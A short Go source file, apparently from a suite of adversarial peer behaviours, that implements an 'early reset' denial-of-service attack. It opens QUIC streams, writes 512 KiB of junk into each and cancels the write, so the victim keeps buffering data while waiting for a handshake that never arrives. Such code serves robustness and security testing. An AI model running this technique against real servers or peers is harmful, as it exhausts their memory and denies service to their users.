package hostile

// resetBytes fits the smallest window that a victim has.
const resetBytes = 512 << 10

// resetEarly is EarlyResets. Each reset gives the attacker its credit back,
// while the victim, which waits for the hello, keeps the data.
func (k rawAttack) resetEarly() error {
	if _, err := k.conn.OpenUniStream(); err != nil { // the hello, which never comes
		return err
	}
	junk := make([]byte, resetBytes)
	return k.repeat(func() error {
		stream, err := k.conn.OpenUniStreamSync(k.conn.Context())
		if err == nil {
			_, err = stream.Write(junk)
			stream.CancelWrite(0)
		}
		return err
	})
}
